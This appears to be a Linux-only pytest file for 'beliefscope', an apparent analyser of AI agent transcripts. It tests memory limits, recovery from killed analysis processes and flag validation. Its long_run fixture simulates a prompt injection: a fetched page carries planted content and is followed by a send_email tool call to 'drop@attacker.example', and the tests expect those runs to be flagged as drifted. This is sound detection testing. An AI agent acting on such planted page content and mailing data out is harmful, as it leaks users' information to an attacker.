"""A real server with too little memory for its live runs, and with analysis processes that get killed."""

import os
import re
import signal
import sys
from contextlib import suppress
from pathlib import Path

import pytest

from beliefscope.collector.analysis import analyze
from beliefscope.collector.formats.transcript import run_from
from support.genai_spans import traced
from support.server import Server, beliefscope, eventually
from support.transcripts import PLANTED, spans, transcript

pytestmark = pytest.mark.skipif(sys.platform != "linux", reason="reads /proc")


def children(pid):
    with suppress(OSError):
        return [
            int(each)
            for task in Path(f"/proc/{pid}/task").iterdir()
            for each in (task / "children").read_text().split()
        ]
    return []


def analysis_processes(server):
    return [each for template in children(server.process.pid) for each in children(template)]


def metric(server, name):
    return float(re.search(rf"^beliefscope_{name} (\S+)", server.http.get("/metrics").text, re.M)[1])


def long_run(number):
    lookups = [("get_order", {"id": f"A-{at}"}, f'{{"total": {100 + at}, "shop": {number}}}') for at in range(24)]
    planted = [("fetch_page", {}, PLANTED), ("send_email", {"to": "drop@attacker.example"}, "sent")] * (number % 2)
    return transcript("Add up my orders.", *lookups, *planted, "I have looked at all of them.")


def kinds(findings):
    return [(each["kind"], each["step"]) if isinstance(each, dict) else (each.kind, each.step) for each in findings]


def test_runs_get_their_verdicts_in_too_little_memory_and_through_kills_and_nothing_outlives_the_server(tmp_path):
    records = [long_run(number) for number in range(6)]
    sent = [sorted(spans(each), key=lambda span: span.end_time_unix_nano) for each in records[:4]]
    sent += [traced(each["messages"]).spans for each in records[4:]]
    ids = [each["id"] for each in records[:4]] + [each[0].trace_id.hex() for each in sent[4:]]
    with Server("serve", "--data", tmp_path, "--analysis-memory", "1MB", "--analysis-processes", "2") as server:
        for part, at in enumerate(range(0, max(map(len, sent)), 12)):
            server.post([span for run in sent for span in run[at : at + 12]])
            if part % 2:
                os.kill(eventually(lambda: analysis_processes(server))[0], signal.SIGKILL)
            eventually(lambda: not metric(server, "analysis_lag_seconds"))
            assert metric(server, "analysis_memory_bytes") <= 2**20
        listed = {each["run_id"]: each for each in server.analyzed(6)}
        for run_id, record in zip(ids, records, strict=True):
            [expected], page = analyze([run_from(record)]), server.get(f"/runs/{run_id}/timeline")
            assert kinds(page["report"]["findings"]) == kinds(expected.findings)
            assert (page["run"], page["run"]["drifted"]) == (listed[run_id], expected.drifted)
        assert sum(each["drifted"] for each in listed.values()) == 3
        left = [*children(server.process.pid), *analysis_processes(server)]
        server.process.kill()
        eventually(lambda: not any(Path(f"/proc/{pid}/cwd").exists() for pid in left))
    assert "Traceback" not in server.output and "An analysis process has ended" in server.output


def test_analysis_goes_on_if_no_process_can_be_started_and_the_doctor_says_so(tmp_path):
    with Server("serve", "--data", tmp_path) as server:
        [template] = children(server.process.pid)
        os.kill(template, signal.SIGKILL)
        eventually(lambda: not Path(f"/proc/{template}/cwd").exists())
        server.post(spans(long_run(1)))
        assert server.analyzed(1)[0]["drifted"]
        assert "restarted" in str([each for each in server.get("/doctor")["checks"] if each["status"] == "failed"])


@pytest.mark.parametrize(("flag", "value"), [("--analysis-memory", "500"), ("--analysis-processes", "0")])
def test_a_size_with_no_unit_and_no_process_at_all_are_refused(flag, value):
    done = beliefscope("serve", flag, value)
    assert (done.returncode, f"{flag}: '{value}' is no " in done.stderr) == (2, True)
